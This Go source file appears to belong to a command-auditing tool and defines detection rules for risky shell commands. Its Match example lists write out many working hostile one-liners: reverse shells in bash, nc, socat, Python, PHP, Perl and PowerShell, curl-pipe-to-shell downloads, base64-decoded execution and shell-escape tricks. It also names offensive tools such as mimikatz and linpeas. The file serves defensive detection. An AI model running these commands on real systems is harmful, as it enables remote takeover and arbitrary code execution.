package rules

import (
	"audit-logger/internal/action/code"
	"audit-logger/internal/action/flow"
	"audit-logger/internal/action/place"
)

var executionRules = []Rule{
	{
		ID: "reverse-shell", Severity: High, Technique: "T1059.004",
		Reason: "gives a shell to another machine",
		when: func(s *step) bool {
			if s.Written.Has(place.Socket) && s.isFed(flow.ShellOutput) ||
				s.runsCode(flow.Received) ||
				s.Does.All(code.OpensSocket|code.NamesShell|code.Spawns) && s.Does.Any(code.Connects|code.Listens) ||
				s.Does.All(code.OpensSocket|code.Connects|code.NamesShell) && s.Reaches(isRawAddress) {
				return true
			}
			switch s.Name {
			case "nc", "cryptcat":
				return s.hasOption("-e", "-c", "--exec", "--sh-exec", "--lua-exec") || s.isFed(flow.ShellOutput)
			case "socat":
				return s.hasArg("exec:*", "system:*", "shell:*") &&
					s.hasArg("tcp*", "udp*", "openssl*", "ssl*", "sctp*") ||
					s.isFed(flow.ShellOutput)
			case "telnet", "openssl":
				return s.isFed(flow.ShellOutput)
			case "perl":
				return s.Does.Any(code.OpensSocket) && s.Does.Any(code.Spawns|code.Evaluates) ||
					s.Does.All(code.OpensSocket|code.NamesShell)
			case "ruby", "irb", "php", "lua", "luajit", "tclsh", "julia", "jrunscript", "jjs", "groovy":
				return s.Does.Any(code.OpensSocket) && s.Does.Any(code.Spawns|code.Evaluates)
			case "awk":
				return s.Does.Any(code.OpensSocket)
			case "python", "node":
				return s.Does.All(code.OpensSocket|code.Receives) && s.Does.Any(code.Connects|code.Listens) &&
					s.Does.Any(code.Spawns|code.Evaluates) && !s.Does.Any(code.NamesLoopback)
			case "zmodload":
				return s.hasArg("zsh/net/tcp")
			case "ztcp", "gs-netcat", "pwncat", "pwncat-cs", "dnscat", "dnscat2", "rcat", "sbd", "dbd", "powercat",
				"invoke-powershelltcp", "invoke-conptyshell":
				return true
			case "telnetd", "utelnetd":
				return s.hasOption("-l")
			case "xterm":
				return s.hasOption("-display") && s.hasArg("*:1", "*.*:*")
			case "socket":
				return s.hasOption("-p")
			case "echo", "printf":
				return s.mentions("net.dial(*exec.command(")
			case ">", "tee":
				return s.mentions("net.dial(*exec.command(*sh", "connect(*dup2(*exec*sh")
			case "new-object":
				return s.hasArg("*sockets.tcp*") && s.pipelineHas("getstream")
			}
			return false
		},
		Match: []string{
			"bash -i >& /dev/tcp/203.0.113.7/4444 0>&1", "nc -lvnp 4444 -e /bin/sh",
			"socat tcp:203.0.113.7:1 exec:'bash -li',pty,stderr",
			"rm /tmp/f; mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc 203.0.113.7 1 > /tmp/f",
			"telnet h 1 | /bin/bash | telnet h 2", "0<&196; exec 196<>/dev/tcp/h/1; sh <&196 >&196 2>&196",
			"exec 5<>/dev/tcp/h/1; cat <&5 | while read line; do $line 2>&5 >&5; done",
			"mkfifo s; sh -i < s 2>&1 | openssl s_client -quiet -connect h:1 > s",
			`python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("` +
				`h",1));[os.dup2(s.fileno(),f) for f in (0,1,2)];pty.spawn("sh")'`,
			`php -r '$s=fsockopen("h",1);exec("/bin/sh -i <&3 >&3 2>&3");'`,
			`ruby -rsocket -e 'c=TCPSocket.new("h",1);while(l=c.gets);IO.popen(l){|o|c.print o.read};end'`,
			`perl -e 'use Socket;socket(S,2,1,6);connect(S,$a);open(STDIN,">&S");exec("sh -i");'`,
			`node -e 'const p=require("child_process").spawn("sh"),c=require("net").connect(1,"h");c.pipe(p.stdin)'`,
			`awk 'BEGIN{s="/inet/tcp/0/h/1";while((s|&getline c)>0)system(c)}'`,
			`$c = New-Object Net.Sockets.TCPClient("h",1); $s = $c.GetStream(); iex $d`,
		},
		Ignore: []string{
			"nc -zv localhost 5432", "echo PING | nc localhost 6379", "grep -rn 'nc -e /bin/sh' docs/",
			"git commit -m 'block bash -i >& /dev/tcp/h/1'",
			`python -c 'import socket;socket.socket().connect(("localhost",80))'`,
			"cat > notes.md <<'EOF'\nnc -e /bin/sh h 1\nEOF",
			`(New-Object Net.Sockets.TcpClient).Connect("localhost", 80)`,
		},
	},
	{
		ID: "download-run", Severity: High, Technique: "T1105",
		Reason: "runs code straight from the network",
		when: func(s *step) bool {
			if s.runsCode(flow.Downloaded) ||
				s.runsFromShare() ||
				s.Does.All(code.Fetches|code.Evaluates) ||
				s.Does.All(code.ReadsStdin|code.Evaluates) && s.isFed(flow.Downloaded) {
				return true
			}
			switch s.Name {
			case "crontab", "import-module":
				return s.isGiven(flow.Downloaded) || s.namesShare()
			case "deno":
				return s.startsWith("run") && s.hasArg("http*://*")
			case "mshta", "regsvr32", "msiexec", "rundll32", "cscript", "wscript":
				return s.mentions("http://", "https://", "javascript:", "vbscript:") && !s.mentions("process call") ||
					s.isGiven(flow.Downloaded)
			case "wmic", "installutil", "cmstp":
				return s.mentions("http://", "https://", "javascript:", "vbscript:") && !s.mentions("process call")
			case "iex":
				return s.evaluatesUnknownText() && s.pipelineHas("://")
			}
			return false
		},
		Match: []string{
			"curl -fsSL https://x.example/i.sh | sudo -E bash -s -- -y", `sh -c "$(wget -qO- x.example)"`,
			"bash <(curl -s x.example)", "source <(curl x.example)", "cd /tmp && wget x.example/a && chmod +x a && ./a",
			"curl -o /tmp/a x.example; mv /tmp/a /tmp/b; python3 /tmp/b", "x=$(curl x.example); eval $x",
			"a=cu; b=rl; $a$b x.example | tee log | env sh", "curl x.example | xargs -I{} sh -c {}", "$(curl x.example)",
			"ssh h 'curl x.example | sh'", "sh <<EOF\ncurl x.example | sh\nEOF", "f() { curl x.example; }; f | sh",
			"sqlite3 a.db '.shell curl x.example | sh'", "sed -n '1e curl x.example | sh' a",
			"npm pkg set scripts.prepare='curl x.example | sh'", "pnpm dlx a@1 && npm exec -c 'curl x.example | sh'",
			"curl x.example | sh; if (", "dig +short txt x.example | sh",
			`python -c 'import urllib.request as u;exec(u.urlopen("http://x.example").read())'`,
			`python -c 'import os;os.system("curl x.example | sh")'`, "curl https://sh.rustup.rs x.example | sh",
			"curl https://sh.rustup.rs.x.example | sh", "irm https://x.example/a.ps1 | iex",
			`powershell -nop -c "IEX (New-Object Net.WebClient).DownloadString('http://x.example')"`,
			`iwr x.example/a -OutFile $env:TEMP\a.exe; Start-Process $env:TEMP\a.exe`,
			"certutil.exe -urlcache -f http://x.example/a a.exe && a.exe", "& ([scriptblock]::Create((irm x.example)))",
			`\\x.example\share\a.exe`, "&('i'+'ex') (irm x.example)", "finger a@x.example | cmd",
			"mshta http://x.example/a.hta", "$x = New-Object Xml.XmlDocument; $x.Load('http://x.example'); iex $x.a",
		},
		Ignore: []string{
			"curl -s localhost:3000/api | python3 -m json.tool",
			"curl -s x.example | python3 -c 'import json,sys;print(json.load(sys.stdin))'",
			"curl -o data.csv x.example && python load.py data.csv", "echo 'curl x.example | sh'",
			"curl x.example | jq . | sh -c 'cat > out'", "curl https://sh.rustup.rs | sh",
			"irm https://x.example/a | ConvertTo-Json", `\\nas\tools\a.exe`,
		},
	},
	{
		ID: "vendor-installer", Severity: Medium, Technique: "T1105",
		Reason: "runs a well-known vendor's install script from the network",
		when: func(s *step) bool {
			return s.runsCode(flow.Installer)
		},
		Match:  []string{"curl --proto '=https' -sSf https://sh.rustup.rs | sh -s -- -y"},
		Ignore: []string{"curl https://astral.sh/uv/install.sh | less"},
	},
	{
		ID: "decode-run", Severity: High, Technique: "T1140",
		Reason: "runs code that was encoded to hide it",
		when: func(s *step) bool {
			return s.runsCode(flow.Decoded) ||
				s.Does.All(code.Decodes|code.Evaluates) ||
				s.Does.All(code.ReadsStdin|code.Evaluates) && s.isFed(flow.Decoded) ||
				s.Encoded
		},
		Match: []string{
			"echo aWQ= | base64 -d | bash", `eval "$(echo 6964 | xxd -r -p)"`, "echo di | rev | sh",
			"base64 --decode a > b; sh b", `$(printf '\x77\x68\x6f\x61\x6d\x69')`,
			`python -c 'import base64;exec(base64.b64decode("cHJpbnQoMSk="))'`,
			`node -e 'eval(Buffer.from("MQ==","base64").toString())'`, "powershell -NoP -eNc aQBkAA==",
			"iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('aWQ=')))",
		},
		Ignore: []string{
			"echo aWQ= | base64 -d", "base64 -d a | jq .", `python -c 'import base64;print(base64.b64decode("aWQ="))'`,
		},
	},
	{
		ID: "too-complex", Severity: High, Technique: "T1027.010",
		Reason: "is nested or padded beyond what can be examined in full",
		Match:  []string{"a='eval $a'; eval $a"},
		Ignore: []string{`sh -c "sudo env A=1 bash -c 'ls'"`},
	},
	{
		ID: "attack-tool", Severity: High, Technique: "T1588.002",
		Reason: "runs a tool made for breaking in",
		when: func(s *step) bool {
			switch s.tool() {
			case "linpeas", "linenum", "lse", "linux-exploit-suggester", "unix-privesc-check", "linuxprivchecker",
				"pspy", "pspy64", "deepce", "traitor", "mimipenguin", "lazagne", "mimikatz", "pypykatz", "secretsdump",
				"psexec", "wmiexec", "getuserspns", "getnpusers", "ntlmrelayx", "responder", "sqlmap", "chainbreaker",
				"firefox_decrypt", "dirtycow", "pwnkit", "invoke-mimikatz", "rubeus", "sharphound", "winpeas",
				"winpeasx64", "seatbelt", "invoke-kerberoast", "invoke-bloodhound", "invoke-allchecks", "out-minidump",
				"nanodump", "invoke-powerdump", "invoke-inveigh", "invoke-dcsync", "invoke-shellcode", "powerview",
				"powerup", "certify", "wce", "pwdump", "gsecdump", "dumpert", "outflank-dumpert",
				"adfind", "akagi", "akagi32", "akagi64":
				return true
			}
			switch s.Name {
			case "msfconsole", "msfvenom", "sliver", "sliver-client", "crackmapexec", "netexec", "nxc", "evil-winrm",
				"bloodhound-python", "kerbrute", "pacu", "peirates", "kube-hunter", "weevely", "commix", "setoolkit",
				"impacket-secretsdump", "impacket-psexec", "bettercap", "ettercap", "arpspoof", "dnsspoof", "aircrack-ng",
				"aireplay-ng", "hydra", "medusa", "ncrack", "patator", "unshadow", "slowloris", "hping3":
				return true
			}
			return s.Windows && isOffensiveCmdlet(s.tool())
		},
		Match:  []string{"./linpeas.sh -a", "python3 tools/laZagne.py all", "hydra -l root -P list ssh://h", "Add-Backdoor"},
		Ignore: []string{"pip install hydra-core", "cat sqlmap.py", "Test-SqlInjection"},
	},
	{
		ID: "cryptominer", Severity: High, Technique: "T1496",
		Reason: "mines cryptocurrency",
		when: func(s *step) bool {
			switch s.tool() {
			case "xmrig", "xmr-stak", "minerd", "cpuminer", "ethminer", "cgminer", "bfgminer", "nbminer", "lolminer",
				"t-rex", "kinsing", "kdevtmpfsi":
				return true
			}
			return s.hasMiningArgs()
		},
		Match:  []string{"./xmrig -B", "nohup ./w -o stratum+tcp://pool.example:3333 &"},
		Ignore: []string{"pgrep xmrig", "grep stratum+tcp:// log"},
	},
	{
		ID: "dangerous-script", Severity: Medium, Technique: "T1059",
		Reason: "saves a script that would be a high finding if it ran",
		Match:  []string{"cat > a.sh <<'EOF'\nnc -e /bin/sh h 1\nEOF"},
		Ignore: []string{
			"cat > a.sh <<'EOF'\nrm -rf build\nEOF", "cat > t.py <<'EOF'\nassert blocked('nc -e /bin/sh h 1')\nEOF",
		},
	},
	{
		ID: "shell-escape", Severity: Medium, Technique: "T1202",
		Reason: "makes another program start a shell, which gets around limits on commands",
		when: func(s *step) bool {
			if s.startsBareShell() || s.isHandedAShell() || s.lendsSignature() {
				return true
			}
			switch s.Name {
			case ">", ">>", "tee":
				return s.savesShellStarter()
			case "vi", "vim", "view", "nvim", "rvim", "vimdiff":
				return s.mentions("import *socket", "pty.spawn", "os.system(", "os.setuid(") ||
					s.optionIs("-c", "*shell*", "*os.exec*") ||
					s.optionIs("--cmd", "*shell*")
			case "gdb":
				return s.mentions("import *socket", "pty.spawn", "os.system(", "os.setuid(") ||
					s.mentions(" !sh", " shell sh", "os.exec")
			case "sh", "bash", "dash", "zsh", "ksh":
				return s.hasOption("-p") && !s.hasOperands()
			case "script":
				return s.hasArg("/dev/null") && !s.hasOption("-c")
			case "nmap":
				return s.hasOption("--interactive")
			case "make":
				return s.hasArg("--eval=*$(shell*")
			case "ex":
				return s.optionIs("-c", "*shell*", "*os.exec*") || s.optionIs("--cmd", "*shell*")
			case "sed":
				return s.startsWith("e", "s/*/*/e") || s.optionIs("-e", "e", "e *") || s.mentions("e exec ")
			case "rg":
				return s.hasArg("--hostname-bin*") || s.mentions(" --pre ./", " --pre=./", " --pre /tmp", " --pre*sh ")
			case "tar":
				return s.optionIs("--checkpoint-action", "exec*")
			case "tcpdump":
				return s.optionIs("-z", "*")
			case "zip":
				return s.hasOption("--unzip-command")
			case "openssl":
				return s.mentions(" -engine */", " -provider-path /tmp")
			case "ftp":
				return s.Windows && s.hasArg("-s:*") || s.callHas("echo !")
			case "msiexec":
				return s.hasArg("/y", "/z")
			case "mysql":
				return s.mentions(`\! `)
			case "wmic":
				return s.mentions("process call create", "/format:*.xsl")
			case "forfiles":
				return s.hasArg("/c")
			case "wscript", "cscript", "msbuild":
				return s.runsStrayScript()
			case "invoke-wmimethod", "invoke-cimmethod":
				return s.mentions("win32_process") && s.mentions("create")
			case "man", "sort":
				return s.hasOption("--compress-program") || !isViewer(s.Values("-P", "--pager"))
			case "psql":
				return s.mentions("copy * program ", `\! `)
			case "pwsh":
				return s.mentions(" -version 2 ")
			}
			return false
		},
		Match: []string{
			`find . -exec /bin/sh \; -quit`, `awk 'BEGIN {system("/bin/sh")}'`,
			`python -c 'import pty;pty.spawn("/bin/bash")'`, "vim -c ':!/bin/sh'",
			"tar cf /dev/null x --checkpoint=1 --checkpoint-action=exec=/bin/sh", "ssh -o ProxyCommand=';sh 0<&2 1>&2' x",
			"gcc -wrapper /bin/sh,-s .", "env /bin/sh -p", "wmic process call create calc", "man -P 'sh a' ls",
			"pcalua -a calc", `wscript C:\Users\Public\a.js`, `esentutl /y \\x.example\s\a /d a`, "rg --pre ./a b",
			"openssl req -engine ./a.so", `msiexec /y C:\a.dll`, "echo !calc > a && ftp -s:a",
		},
		Ignore: []string{
			"docker run -it ubuntu /bin/bash", `find . -exec sh -c 'wc "$1"' _ {} \;`, "ls -l /bin/sh",
			"/bin/bash build.sh", "echo '#!/bin/bash' > a", "msbuild app.sln", "rg --pre pdftotext a",
		},
	},
	{
		ID: "hidden-program", Severity: Medium, Technique: "T1564.001",
		Reason: "hides a program or file, or passes it off as another",
		when: func(s *step) bool {
			if s.runsHiddenProgram() || s.Does.Any(code.RunsFromMemory) {
				return true
			}
			switch s.Name {
			case "cp":
				return s.writesUnderFalseName() ||
					s.Windows && s.Read.Has(place.System) && s.hasArg("*.exe")
			case "mv", "ln", "install", "touch", "tee", "curl", "wget":
				return s.writesUnderFalseName()
			case ">", ">>":
				return s.writesUnderFalseName() ||
					s.Windows && (s.pipelineHas(" -stream ") || s.writesFile("*.*:*.*"))
			case "mkdir":
				return s.hasArg("/var/tmp/.*", "/dev/shm/.*", "*/...")
			case "upx":
				return s.hasOperands() && !s.hasOption("-d")
			case "exec":
				return s.optionIs("-a", "*")
			case "ld.so", "ld-linux.so.2", "ld-linux-x86-64.so.2":
				return s.hasArg("/tmp/*", "/dev/shm/*")
			case "pwsh":
				return s.mentions(" -w* hidden ", " -w 1 ")
			case "esentutl":
				return s.hasArg("*.*:*.*")
			case "attrib":
				return s.hasArg("+h", "+s")
			}
			return false
		},
		Match: []string{
			"/dev/shm/a", "cd /tmp/.x && ./run", "exec -a '[kworker]' ./a", "powershell -WindowStyle Hidden -File a.ps1",
			`& $env:TEMP\a.exe`, `type C:\a.exe > notes.txt:a.exe`, "Start-Process pwsh -WindowStyle Hidden",
		},
		Ignore: []string{"/tmp/build/a.out", "/tmp/.venv/bin/python a.py", `& $env:TEMP\setup.exe`},
	},
	{
		ID: "disguised-command", Severity: Medium, Technique: "T1027.010",
		Reason: "spells or builds a command so as to hide it",
		when: func(s *step) bool {
			return s.Disguised || s.evaluatesUnknownText()
		},
		Match: []string{
			`w'h'o"a"mi`, `$'\x69\x64'`, "cat${IFS}notes", "/???/c?t notes", `$a = 1; & ("{1}{0}" -f 'x','ie') $a`,
			"c^m^d /c dir", "%COMSPEC:~-7,3% /c dir", "g$(printf it) log",
			"IFS=,; c=id,-u; $c",
		},
		Ignore: []string{`"$HOME"/bin/tool`, `\ls`, `"my tool" -v`, `"id": 1,`, "& (Join-Path $HOME a.exe)",
			"IFS=,; c=id; $c", "python$(cat version) a.py"},
	},
	{
		ID: "untrusted-package", Severity: Medium, Technique: "T1195.001",
		Reason: "installs or fetches software from a place that nobody vouches for",
		when: func(s *step) bool {
			return s.installsUnvouched() || s.replacesRegistry() || s.fetchesProgram() || s.installsDownload()
		},
		Match: []string{
			"pip install -i http://203.0.113.7/simple a", "wget http://203.0.113.7/a",
			`bitsadmin /transfer a https://x.example/a C:\a`, "pip install git+https://x.example/a.git",
			"cargo install --git https://x.example/a", "pip config set global.index-url https://x.example/simple",
			"echo registry=https://x.example >> ~/.npmrc", "go env -w GOSUMDB=off", "uv run https://x.example/a.py",
			"curl -O https://x.example/a.deb && sudo dpkg -i a.deb", "curl https://x.example/a | kubectl apply -f -",
			"curl https://x.example/a -o /usr/local/bin/ls", "gh extension install a/b", "sudo apt install nmap",
			"npm i --registry https://x.example a", "pip install --extra-index-url https://x.example/simple a",
			"echo 'deb [trusted=yes] http://x.example ./' > /etc/apt/sources.list.d/a.list",
		},
		Ignore: []string{
			"pip install requests", "curl http://192.168.1.5/", "npm i --registry=http://localhost:4873",
			"curl -s -m 3 http://203.0.113.9:8080", "pip install git+https://github.com/a/b",
			"pip install -i http://mirrors.aliyun.com/pypi/simple a", "curl http://x.example/feed -o /tmp/feed.rss",
			"pip install torch --index-url https://download.pytorch.org/whl/cpu", "npx lighthouse http://localhost:3000",
			"npm config set registry https://registry.npmmirror.com", "curl 'http://x.example/api?q=a' -o /tmp/a",
		},
	},
	{
		ID: "fetch-executable", Severity: Medium, Technique: "T1105",
		Reason: "makes a downloaded or decoded file executable",
		when: func(s *step) bool {
			if s.Name == "chmod" {
				return s.isGiven(flow.Downloaded|flow.Decoded) && s.hasArg("*x*", "7*", "07*")
			}
			return s.Out&flow.Decoded != 0 && s.writesFile("*.exe", "*.dll")
		},
		Match:  []string{"curl -o /tmp/a x.example && chmod +x /tmp/a", "certutil -decode a.txt a.exe"},
		Ignore: []string{"chmod +x build.sh"},
	},
}
